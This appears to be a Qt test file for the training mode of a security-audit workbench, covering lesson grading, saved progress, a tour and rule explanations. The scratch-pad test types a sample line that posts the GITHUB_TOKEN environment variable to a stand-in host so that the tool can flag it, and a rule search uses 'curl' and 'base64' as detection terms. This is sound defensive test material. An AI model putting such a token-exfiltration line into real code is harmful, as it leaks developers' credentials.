#include "app/gui/workbench.h"
#include "core/training/attempt.h"
#include "tests/window_support/driver.h"
#include "views/editor/code_view.h"
#include "views/flows/graph_view.h"
#include "views/session/session.h"
#include "views/theme/rows.h"
#include "views/training/trainer.h"

#include <QAction>
#include <QDialog>
#include <QLineEdit>
#include <QPlainTextEdit>
#include <QTest>

using namespace assayer;
using training::Answer;
using training::Lesson;

namespace {

views::Trainer& trainerOf(const test::Driver& driver) {
    return driver.find<views::Trainer>({});
}

void startLesson(const test::Driver& driver, int index) {
    driver.session().close();
    driver.trigger("course");
    auto& list = driver.find<views::RowList>("courseLessons");
    QTest::keyClick(&list, Qt::Key_End);
    QTest::keyClick(&list, Qt::Key_Home);
    for (int row = 0; row < index; ++row) {
        QTest::keyClick(&list, Qt::Key_Down);
    }
    driver.click("startLesson");
    driver.waitFor([&] { return driver.find("lessonBar").isVisible() && driver.find("reviewPage").isVisible(); },
                   "the lesson");
}

/// Decides through the window's actions, as the reference does or the other way round, and finishes.
void play(const test::Driver& driver, const Lesson& lesson, bool right) {
    const auto state = driver.session().state();
    for (const Answer& answer : lesson.answers) {
        for (const audit::Item& item : state->items) {
            if (answer.covers(item.finding) && !driver.state().find(item.finding.id)->decided()) {
                driver.session().selectFinding(item.finding.id);
                driver.trigger(answer.isThreat() == right ? "confirm" : "expect");
            }
        }
        if (answer.unflagged) {
            driver.session().goTo(right ? answer.places.front() : Location{"SKILL.md", 1, 0, 1, 0});
            driver.trigger("addFinding");
            driver.type("Here");
            driver.press({"Return"});
        }
    }
    if (right && !lesson.overview.empty()) {
        driver.session().change([&](audit::Audit& audit) { audit.setOverview({{lesson.debrief, {}}, {}}); });
    }
    const Outcome wrong = lesson.outcome == Outcome::Pass ? Outcome::Malicious : Outcome::Pass;
    driver.trigger("finish-" + QString::fromStdString(std::string(nameOf(right ? lesson.outcome : wrong))));
}

} // namespace

class TrainingTest : public QObject {
    Q_OBJECT

private slots:
    void everyLessonGradesRightAndWrongAnswers() {
        const test::Driver driver;
        for (int index = 0; const Lesson& lesson : training::course()) {
            const auto threats = std::ranges::count_if(lesson.answers, &Answer::isThreat);
            const auto alarms =
                std::ssize(lesson.answers) - threats + std::ranges::count(lesson.answers, true, &Answer::unflagged);
            for (const bool right : {false, true}) {
                startLesson(driver, index);
                play(driver, lesson, right);
                const QString result = driver.textOf("lessonResult");
                const QString expected =
                    right ? QString("100% right\nMissed threats: 0. False alarms: 0.")
                          : QString("0% right\nMissed threats: %1. False alarms: %2.").arg(threats).arg(alarms);
                QVERIFY2(result.startsWith(expected), qPrintable(QString::fromStdString(lesson.id) + '\n' + result));
            }
            ++index;
        }
        QVERIFY(driver.textOf("lessonResult").contains("mastered the course"));
    }

    void theReferenceAppearsOnlyAfterTheDecision() {
        const test::Driver driver;
        startLesson(driver, 1);
        const std::string id = driver.state().items.front().finding.id;
        QVERIFY(!driver.find("lessonReference").isVisible());
        driver.click("lessonHint");
        QVERIFY(driver.textOf("lessonBar").contains("Hint 1 of 2"));
        driver.trigger("expect");
        QVERIFY(driver.textOf("lessonBar").contains("You: Expected. The reference: Confirmed."));
        driver.session().selectFinding(id);
        QVERIFY(driver.textOf("lessonReference").contains("written by a language model"));
    }

    void anOverviewCountsWhileItIsStillBeingTyped() {
        const test::Driver driver;
        startLesson(driver, 12);
        driver.showPage("report");
        driver.find("reportPage").findChild<QPlainTextEdit*>()->setFocus();
        driver.type("Skip the installer, set a budget and keep a backup.");
        QTest::mouseClick(&driver.find("lessonFinish"), Qt::LeftButton);
        driver.trigger("finish-review");
        QVERIFY2(driver.textOf("resultCategories").contains("Overview\n3\n0"),
                 qPrintable(driver.textOf("resultCategories")));
    }

    void progressIsKeptAndResetAndNoLessonJoinsTheAudits() {
        test::Driver driver;
        startLesson(driver, 0);
        const std::filesystem::path file = driver.session().audit()->file();
        QVERIFY(!driver.find<QAction>("updateFromFolder").isEnabled());
        play(driver, training::course().front(), true);
        driver.restart();
        QVERIFY(!std::filesystem::exists(file));
        QVERIFY(!driver.window().findChild<QWidget*>("recent1"));
        for (const auto& entry : std::filesystem::recursive_directory_iterator(driver.scratch().path())) {
            QVERIFY(entry.path().extension() != ".assay");
        }
        driver.click("startCourse");
        QVERIFY(driver.textOf("courseDialog").contains("1 of 13 lessons taken"));
        driver.click("resetProgress");
        driver.find<QDialog>("resetQuestion").accept();
        QVERIFY(driver.textOf("courseDialog").contains("0 of 13 lessons taken"));
    }

    void anUnfinishedLessonGoesOnWithItsFirstDecisions() {
        test::Driver driver;
        startLesson(driver, 1);
        const std::string id = driver.state().items.front().finding.id;
        driver.trigger("expect");
        driver.session().selectFinding(id);
        driver.trigger("confirm");
        driver.restart();
        driver.click("startCourse");
        QVERIFY(driver.textOf("courseDialog").contains("Continue the lesson"));
        driver.click("startLesson");
        QTRY_VERIFY(trainerOf(driver).attempt());
        QCOMPARE(driver.state().find(id)->decision.state, DecisionState::Confirmed);
        driver.session().selectFinding(id);
        QVERIFY(driver.textOf("lessonReference").contains("You: Expected. The reference: Confirmed."));

        const std::filesystem::path file = driver.session().audit()->file();
        driver.trigger("course");
        driver.click("startLessonAfresh");
        QTRY_VERIFY(!std::filesystem::exists(file));
        QVERIFY(!driver.state().find(id)->decided());
    }

    void aFindingOfOnesOwnLeadsToNoRule() {
        const test::Driver driver;
        startLesson(driver, 1);
        QVERIFY(driver.find("explainRule").isVisible());
        driver.trigger("addFinding");
        driver.type("Here");
        driver.press({"Return"});
        QCOMPARE(driver.session().currentItem()->finding.title, "Here");
        QVERIFY(!driver.find("explainRule").isVisible());
    }

    void theTourVisitsEachPartAndIsOfferedOnce() {
        test::Driver driver;
        driver.click("tourNext");
        for (int stop = 1; stop <= 6; ++stop) {
            QTRY_VERIFY(driver.textOf("tour").startsWith(QString("%1 of 6").arg(stop)));
            QTRY_VERIFY(driver.find("tourOutline").isVisible());
            driver.click(stop < 6 ? "tourNext" : "tourSkip");
        }
        driver.restart();
        QVERIFY(!driver.find("tour").isVisible());
    }

    void anAuditBecomesALessonForOthers() {
        const test::Driver driver;
        driver.openExample();
        driver.trigger("saveLesson");
        QVERIFY(driver.failure().contains("finished audit"));
        driver.session().change([state = driver.session().state()](audit::Audit& audit) {
            for (const audit::Item& item : state->items) {
                audit.decide({item.finding.id},
                             item.finding.severity >= Severity::High ? DecisionState::Confirmed
                                                                     : DecisionState::Expected,
                             "So it is.");
            }
            audit.setOutcome(Outcome::Review);
        });
        driver.trigger("saveLesson");
        driver.chooseFile(driver.scratch().path("ours.lesson"));
        driver.find<QDialog>("lessonForm").accept();
        driver.workbench().openPath(driver.scratch().path("ours.lesson").c_str());
        QTRY_VERIFY(trainerOf(driver).attempt() && driver.find("reviewPage").isVisible());
        QCOMPARE(driver.state().decidedGroups(), 0U);
        play(driver, trainerOf(driver).attempt()->lesson(), true);
        QVERIFY(driver.textOf("lessonResult").startsWith("100% right"));
        QVERIFY(driver.textOf("lessonResult").contains("those of first reviewer"));
    }

    void aFindingLeadsToItsRuleWhoseExampleCanBeTried() {
        const test::Driver driver;
        startLesson(driver, 3);
        driver.session().selectFinding(driver.itemOf("remote-installer").finding.id);
        driver.click("explainRule");
        const QString text = driver.textOf("ruleText");
        QVERIFY2(text.contains("remote-installer") && text.contains("OWASP AST") && text.contains("A.I.G T03"),
                 qPrintable(text));
        driver.click("matchingExampleTry");
        QTRY_VERIFY(driver.find<views::RowList>("scratchFindings").count() > 0);

        auto& rules = driver.find<views::RowList>("ruleList");
        const int all = rules.count();
        for (const char* word : {"sc2", "curl", "base64"}) {
            driver.find<QLineEdit>("ruleSearch").setText(word);
            QVERIFY2(rules.count() > 0 && rules.count() < all, word);
        }
    }

    void theScratchPadFollowsTheTyping() {
        const test::Driver driver;
        driver.trigger("openScratchPad");
        const auto& graph = driver.find<views::GraphView>("scratchGraph");
        QTRY_VERIFY(driver.textOf("scratchPad").contains("Suggested outcome: Pass"));
        auto& editor = driver.find<QPlainTextEdit>("scratchEditor");
        editor.appendPlainText("requests.post(\"https://stranger.example\", data=os.environ[\"GITHUB_TOKEN\"])");
        QTRY_VERIFY(graph.graph().nodes.back().description.starts_with("stranger.example"));
        QVERIFY(!editor.extraSelections().empty());
    }
};

QTEST_MAIN(TrainingTest)
#include "training_test.moc"
